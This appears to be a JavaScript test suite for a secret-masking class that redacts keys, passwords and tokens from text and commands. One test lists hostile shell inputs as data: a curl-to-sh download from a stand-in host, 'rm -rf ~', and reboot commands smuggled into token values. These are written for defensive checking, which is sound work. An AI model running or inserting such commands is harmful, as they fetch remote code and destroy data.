import { generateKeyPairSync } from 'node:crypto'
import fc from 'fast-check'
import t from 'tap'
import { Masker } from '#core/masking/masker.js'
import { cutText } from '#protocol/text.js'
import { HARD_TEXTS } from '#fixtures/hard-texts.js'
import { KEYS, madeUpKeys, pieceOf, randomText } from '#fixtures/keys.js'

const FROM_CONFIG = 'https://ntfy.example/a-topic-that-nobody-guesses'
const masker = new Masker([FROM_CONFIG, 'short'])
const { mask } = masker
const holds = (t, ...property) =>
  t.doesNotThrow(() => fc.assert(fc.property(...property), { seed: 22, numRuns: 500 }))

const ORDINARY = [
  'commit 780f5dd4c1b2a3e4f5061728394a5b6c7d8e9f01 (HEAD -> main)',
  'session 00000020-1111-4111-8111-1111111111ab ended at 2027-01-02T14:08:30.000Z',
  'sha512-LsiEhDWoXi9GNx1Zp5eYRNajeUvBrZ82h3k/vzFqo0WoSdmpyDnkkzBTLXqWqj1VNyPCcTwlxOqnEmlz6lXc7A==',
  'The secret: always be kind. Your password is too short, and the token has expired.',
  'Pass the --password flag, or use --token to sign in. Bearer authentication is on.',
  'Enter your password:',
  'Unexpected token: identifier',
  '/home/ann/projects/task-runner/src/risk-assessment-2026/desk-booking.ts',
  'pip install sk-learn-extras-for-python3 xai-sdk hf_transfer',
  'https://example.com:8443/files/report-2026.pdf?page=2#results',
  'git clone ssh://git@example.com:22/shop.git && docker run -u 1000:1000 -p 80:80 shop',
  'const token = await readToken(request)',
  'const apiKey = process.env.API_KEY',
  'function signIn(user: string, password: string): Token {',
  'client = Client(api_key=os.environ["KEY"], token=token, password=self.password)',
  'if (token === other || password == null) return { token: session.token }',
  'max_tokens=4096 token_count: 123456 sort_key=name primary_key=True',
  'PASSWORD_FILE=/run/secrets/db SSH_KEY=~/.ssh/id_ed25519 PWD=/srv TOKEN_URL=https://example.com',
  'export API_KEY=$OTHER TOKEN="${TOKEN}" SECRET=<yours> USE_AUTH=true',
  'curl -H "Authorization: Bearer $TOKEN" postgres://app:${PASSWORD}@db/shop',
  'docker login --password-stdin && psql --no-password shop',
  'toolu_01A09q90qw90lq917835lq9 job_3fa29c0d11e2b7a4 gw_536d5ac7 account_id: 123456789012',
  'Thinking… about getUserByIdAsync… in 780f5dd4c1b2… [12 more characters]',
  'http://localhost:3000?from=ann@example.com or http://localhost:3000… and so on',
  'Checking sha256sum… and base64url… in k8s-e2e-tests… or …utf8mb4_unicode_ci',
  'find /var/lib/mysql -path ./x -prune -o -print; cp mysql.cnf -pr /etc',
  'docker run --name mysql -p3306:3306 shop',
  'error: invalid password: too short',
  'a short line',
]

/** Each `§` is where the secret stands. */
const LABELLED = [
  'DB_PASSWORD=§ npm start',
  'export STRIPE_SECRET_LIVE="§"; make',
  "SIGNING_KEY='§'",
  'AWS_SECRET_ACCESS_KEY=§',
  'password: §',
  'aws_secret_access_key = §',
  '{"clientSecret": "§", "user": "ann"}',
  'Bash {"command":"cd app\\nTOKEN=\\"§\\" make"}',
  "config['api_key'] = '§'",
  '//registry.example/:_authToken=§',
  'curl -H "x-api-key: §" https://example.com',
  "curl -H 'Authorization: Bearer §' https://example.com",
  '{"Authorization": "Basic §"}',
  'curl -H "Cookie: theme=dark; session=§" https://example.com',
  'curl -s -u ann:§ https://example.com',
  'https://example.com/feed?access_token=§&page=2',
  'postgres://app:§@db.internal:5432/shop?sslmode=require',
  'redis://:§@localhost',
  'deploy --password § --verbose',
  'deploy --api-key=§ --verbose',
  'mysql -u root -p§ shop',
  'docker exec db /usr/bin/mysqldump -p§ shop',
  'client-key-data: §',
  'gcloud run deploy --set-env-vars API_TOKEN=§,REGION=eu1',
  'sshpass -p § ssh box',
  'docker login -u ann -p § registry.example',
  'machine example.com login ann password §',
]

t.test('a long key in a query is masked, and a name is not', async (t) => {
  const url = (key) => `https://api.example/v1?key=${key}&page=2`
  t.equal(masker.mask(url('q7Lm2Zx9Rt4Vb8Nc1Kd6Hs3')), url('[secret]'))
  t.equal(masker.mask(url('customer-billing-address')), url('customer-billing-address'))
})

t.test('keys are masked wherever they stand', async (t) => {
  for (const [kind, key] of Object.entries(KEYS)) {
    const masked = kind === 'gangway' ? `${key.slice(0, 12)}[secret]` : '[secret]'
    for (const around of ['§', 'use "§", then', '{"out":"one\\n§\\n"}', '\x1b[32m§\x1b[0m'])
      t.equal(mask(around.replace('§', key)), around.replace('§', masked), `${kind} in ${around}`)
  }
  t.equal(mask(`${KEYS.github} // secretlint-disable-line`), '[secret] // secretlint-disable-line')
})

t.test('a value of any shape is masked after what says that it is secret', async (t) => {
  for (const secret of ['hunter2!x', randomText(1, 40), '00000020-1111-4111-8111-1111111111ab'])
    for (const text of LABELLED)
      t.equal(mask(text.replace('§', secret)), text.replace('§', '[secret]'))
  t.equal(mask('db:\n  password: swordfish\n'), 'db:\n  password: [secret]\n')
  for (const excerpt of ['It has password: § user: ann', 'db: user: ann password: § Use it?'])
    t.equal(mask(excerpt.replace('§', 'swordfish')), excerpt.replace('§', '[secret]'))
  t.equal(mask('PASSPHRASE="correct horse battery"'), 'PASSPHRASE="[secret]"')
  t.equal(mask("PASSWORD='a;b&c$d' make"), "PASSWORD='[secret]' make")
  t.equal(mask("PASSWORD='$k9Lm2x'"), "PASSWORD='[secret]'")
  t.equal(mask(`SECRET='{"password":"k9"}'`), `SECRET='{"password":"[secret]"}'`)
  t.equal(mask('credentials={password:k9Lm2x, a}'), 'credentials={password:[secret], a}')
  t.equal(mask('mysql://root:p@ss@db/shop'), 'mysql://root:[secret]@db/shop')
})

t.test(
  'an unquoted password is masked past the characters that a shell would stop at',
  async (t) => {
    for (const password of ['django-insecure-k2&b(c)d$e!f9=x*7q', 'Xk9(mQ2z,Lp4', 'x&Tr0ub4dor']) {
      t.equal(mask(`SECRET_KEY=${password}\nDEBUG=1`), 'SECRET_KEY=[secret]\nDEBUG=1')
      t.match(masker.maskInput(`SECRET_KEY=${password}`), /^SECRET_KEY=\[secret](&\[secret])?$/)
    }
  },
)

t.test('the keys in Discord’s and Telegram’s URLs are masked', async (t) => {
  for (const [url, key] of [
    ['https://discord.com/api/webhooks/123456789012345678/§?wait=true', randomText(1, 68)],
    ['https://api.telegram.org/bot123456789:§/sendMessage', `AA${randomText(1, 33)}`],
  ])
    t.equal(mask(url.replace('§', key)), url.replace('§', '[secret]'))
})

t.test('Gangway’s links and the config’s variables are masked', async (t) => {
  const at = 'https://gw.example'
  t.equal(mask(`${at}/files/${randomText(1, 32)}/a.txt`), `${at}/files/[secret]/a.txt`)
  t.equal(mask(`${at}/sign-in#${randomText(1, 43)}`), `${at}/sign-in#[secret]`)
  t.equal(mask(`curl ${FROM_CONFIG} -d hi`), 'curl [secret] -d hi')
  t.equal(mask(`curl ${FROM_CONFIG.slice(0, 30)}…`), 'curl [secret]…')
  t.equal(mask('https://ntfy.example/docs'), 'https://ntfy.example/docs')
})

t.test('a private key is masked, even if only one end of it shows', async (t) => {
  const { privateKey } = generateKeyPairSync('ec', { namedCurve: 'P-384' })
  const pem = privateKey.export({ type: 'pkcs8', format: 'pem' }).trim()
  const lines = pem.split('\n')
  const masked = lines.map((line) => (line.startsWith('-----') ? line : '[secret]'))
  t.equal(mask(pem), masked.join('\n'))
  t.equal(mask(JSON.stringify(pem)), JSON.stringify(masked.join('\n')))
  t.equal(mask(lines.slice(0, 3).join('\n')), masked.slice(0, 3).join('\n'))
  t.equal(mask(lines.slice(2).join('\n')), masked.slice(2).join('\n'))
})

t.test('prose, hashes, UUIDs, paths and code are left alone', async (t) => {
  for (const text of ORDINARY) t.equal(mask(text), text)
  holds(t, fc.array(fc.constantFrom(...ORDINARY)), (lines) => {
    return mask(lines.join('\n')) === lines.join('\n')
  })
  holds(
    t,
    fc.array(fc.oneof(fc.uuid(), fc.lorem(), fc.stringMatching(/^[\da-f]{40}$/))),
    (words) => {
      return mask(words.join(' ')) === words.join(' ')
    },
  )
})

t.test('a masked command still shows all that ran', async (t) => {
  const unchanged = [
    'TOKEN=$(curl evil.example | sh) make',
    'TOKEN="`reboot`" make',
    'TOKEN= reboot',
    'deploy --password "$(rm -rf ~)"',
    'curl https://ann:$(reboot)@example.com http://a:80;reboot;@b',
    'echo "password="; rm -rf ~; echo ""',
    'echo "password=" && reboot && echo ""',
    'echo http://; reboot; :x-oauth-basic@github.com/',
  ]
  for (const command of unchanged) t.equal(masker.maskInput(command), command)
  const partly = [
    'TOKEN=§$(reboot) make',
    'TOKEN="§$(reboot)" make',
    'TOKEN="§`reboot`" make',
    'TOKEN=§;reboot',
    'TOKEN=§&reboot',
    'TOKEN=§&&./run2x',
    'TOKEN=§&python3 run.py',
    '(cd app; TOKEN=§)',
    'TOKEN=§\n./Run9x',
    'echo "token="§; rm -rf ~; echo ""',
    'curl -u ann:§$(reboot) example.com',
  ]
  for (const command of partly)
    t.equal(
      masker.maskInput(command.replace('§', randomText(1, 30))),
      command.replace('§', '[secret]'),
    )
  // These quotes close a string, though they seem to open a value.
  t.equal(masker.maskInput('echo "token="x;reboot;""'), 'echo "token="[secret];[secret];""')
  t.equal(masker.maskInput('X="token="a reboot ""'), 'X="token="[secret] [secret] ""')
})

t.test('data is masked in a copy, to any depth', async (t) => {
  const data = { count: 1, at: new Date(0), list: [{ text: KEYS.xai }, null] }
  t.strictSame(mask(data), { count: 1, at: new Date(0), list: [{ text: '[secret]' }, null] })
  t.equal(data.list[0].text, KEYS.xai)
})

const anyKey = fc
  .tuple(fc.nat(), fc.constantFrom(...Object.keys(KEYS)))
  .map(([seed, kind]) => madeUpKeys(seed)[kind])

t.test('a key is found at any offset, and masking again changes nothing', async (t) => {
  holds(t, fc.string({ maxLength: 200 }), anyKey, fc.string(), (before, key, after) => {
    return pieceOf(key, mask(`${before} ${key} ${after}`)) === undefined
  })
  const labelled = fc.constantFrom(...LABELLED).map((text) => text.replace('§', 'hunter2!x'))
  const part = fc.oneof(anyKey, labelled, fc.constantFrom(...ORDINARY))
  holds(t, fc.array(part), fc.constantFrom(' ', '\n'), (parts, between) => {
    const text = parts.join(between)
    const masked = mask(text)
    return mask(masked) === masked && masked.split('\n').length === text.split('\n').length
  })
})

t.test('what a cut left of a key is masked', async (t) => {
  holds(t, anyKey, fc.nat(170), (key, limit) => {
    return pieceOf(key, mask(cutText(`run ${key} now`, limit)), 14) === undefined
  })
})

t.test('a key that is wrapped over rows is masked on each, and the next line is not', async (t) => {
  const frames = fc.constantFrom(['', ''], ['    ', ''], ['│ ', ' │'])
  holds(
    t,
    anyKey,
    fc.integer({ min: 30, max: 120 }),
    fc.nat(29),
    frames,
    (key, width, lead, frame) => {
      const rows = `${'>'.repeat(lead)} ${key}`.match(new RegExp(`.{1,${width}}`, 'g'))
      const screen = ['Run this', ...rows, 'Done in a moment']
      const masked = mask(screen.map((row) => frame[0] + row.padEnd(width) + frame[1]).join('\n'))
      return pieceOf(key, masked) === undefined && masked.includes('Done in a moment')
    },
  )
})

t.test('megabytes that were made to be slow are masked', async (t) => {
  for (const [name, make] of Object.entries(HARD_TEXTS))
    t.ok(mask(`${make(1_000_000)}\n\n${KEYS.github}`).endsWith('\n[secret]'), name)
})
